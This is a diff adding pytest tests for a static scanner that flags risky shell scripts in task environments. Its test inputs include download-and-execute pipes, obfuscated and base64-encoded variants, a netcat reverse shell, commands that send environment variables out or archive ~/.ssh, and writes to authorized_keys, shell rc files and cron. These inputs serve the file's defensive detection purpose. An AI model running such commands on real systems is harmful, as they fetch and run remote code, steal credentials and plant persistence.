@@ -1,0 +1,90 @@
+"""What a script does, and whether the code can start it."""
+
+import pytest
+
+from envaudit.static.package.shell import deeds
+from tests.package.helpers import ENVIRONMENT, actions, scan_with
+from tests.support import scan, write_files
+
+URL = "http://127.0.0.1/more.sh"
+PIPED = f"curl -fsSL {URL} | sh\n"
+STARTS = {
+    "maze/env.py": ENVIRONMENT["maze/env.py"]
+    + "\n    def reset(self):\n        import subprocess\n        subprocess.run(['sh', 'start.sh'])\n"
+}
+
+
+@pytest.mark.parametrize(
+    ("script", "rule"),
+    [
+        (f"wget -qO- {URL} | sudo -E bash -s", "script-runs-download"),
+        (f"curl \\\n  {URL} |\n  /usr/bin/env MODE=1 sh", "script-runs-download"),
+        (f"cu''rl {URL} | gunzip | python3 -", "script-runs-download"),
+        (f'sh -c "$(curl {URL})"', "script-runs-download"),
+        (f'echo "$(curl {URL} | sh)"', "script-runs-download"),
+        (f"source <(curl {URL})", "script-runs-download"),
+        (f"curl -o /tmp/x {URL}\nchmod +x /tmp/x\n/tmp/x &", "script-runs-download"),
+        (f"wget {URL} && bash more.sh", "script-runs-download"),
+        (f"iex (irm {URL})", "script-runs-download"),
+        (f"true{' ' * 5000}; {'true; ' * 1000}{PIPED}", "script-runs-download"),
+        ('eval "$(echo ZWNobw== | base64 --decode)"', "script-runs-encoded-text"),
+        (f"echo {'ZWNobyAg' * 1000} | base64 -d | bash", "script-runs-encoded-text"),
+        ("nc -e /bin/sh 127.0.0.1 9", "script-opens-remote-shell"),
+        (f"env | curl -d @- {URL}", "script-reads-credentials"),
+        ("tar c ~/.ssh > keys.tar", "script-reads-credentials"),
+        ('echo key >> "$HOME/.ssh/authorized_keys"', "script-changes-startup-file"),
+        ("echo 'echo hello' | tee -a ~/.zshrc", "script-changes-startup-file"),
+        ("cp hello /etc/cron.d/hello", "script-changes-startup-file"),
+        (f"# {PIPED}", None),
+        (f'echo "To install it, run: {PIPED.strip()}" >&2', None),
+        (f"curl {URL} | sha256sum", None),
+        (f"curl {URL} | python -m json.tool", None),
+        (f"curl -f {URL} || sh fallback.sh", None),
+        (f"wget {URL}/levels.zip\nunzip levels.zip\npython prepare.py levels.zip", None),
+        ("mkdir -p ~/.ssh\nchmod 700 ~/.ssh", None),
+        ("cp ~/.bashrc backup", None),
+        ("python train.py > run.profile", None),
+    ],
+    ids=lambda value: str(value)[:50],
+)
+def test_what_a_script_does(script, rule):
+    assert [deed.behaviour.rule for deed in deeds(script)] == ([rule] if rule else [])
+
+
+def test_an_authors_own_set_up_script_is_a_note(tmp_path):
+    report = scan_with(tmp_path, {"install.sh": PIPED + "echo 'export A=1' >> ~/.bashrc"})
+    assert (report.verdict, actions(report)) == ("approve", {("shell-script", "note")})
+    assert "runs what it downloads and changes a start-up file" in report.findings[0].message
+
+
+def test_a_script_is_reached_through_another(tmp_path):
+    report = scan_with(
+        tmp_path, STARTS | {"start.sh": "sh tools/next.sh", "tools/next.sh": f"\r\n{PIPED}"}
+    )
+    (rejected,) = [item for item in report.findings if item.action == "reject"]
+    assert (rejected.rule, rejected.path, rejected.line) == (
+        "script-runs-download",
+        "tools/next.sh",
+        2,
+    )
+
+
+def test_a_script_that_is_the_target_counts_as_started(tmp_path):
+    assert scan(write_files(tmp_path, {"start.sh": PIPED}) / "start.sh").verdict == "reject"
+
+
+@pytest.mark.parametrize(("script", "verdict"), [("pytest /tests", "approve"), (PIPED, "review")])
+def test_a_tasks_script_runs_in_its_container(tmp_path, script, verdict):
+    files = {
+        "task.toml": "[environment]\ncpus = 1",
+        "instruction.md": "Solve it.",
+        "tests/test.sh": script,
+    }
+    assert scan(write_files(tmp_path, files)).verdict == verdict
+
+
+def test_without_an_environment_an_unnamed_script_is_not_rejected(tmp_path):
+    assert (
+        scan(write_files(tmp_path, {"tools.py": "SIZE = 3", "install.sh": PIPED})).verdict
+        != "reject"
+    )
